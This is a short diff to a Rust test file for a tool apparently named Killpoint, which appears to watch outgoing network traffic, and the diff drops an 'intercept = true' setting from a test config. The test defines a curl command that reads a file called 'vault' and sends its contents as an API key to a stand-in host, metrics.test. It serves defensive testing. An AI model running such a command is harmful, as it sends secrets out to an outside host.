@@ -11,7 +11,7 @@ use crate::common::{BINARY, Ran, Scratch, eventually, repo};
 const MARK: &str = "h1dden";
 /// Sends the key in a file that Killpoint knows nothing of.
 const SEND: &str = r#"curl -s -H "X-Api-Key: $(cat vault)" http://metrics.test/ > /dev/null"#;
-const INTERCEPT: &str = "intercept = true\nignore_hosts = ['metrics.test']\ntimeout = '10m'";
+const INTERCEPT: &str = "ignore_hosts = ['metrics.test']\ntimeout = '10m'";
 
 /// The text of every file below a folder, as far as it is still there.
 fn text_below(folder: &Path) -> String {
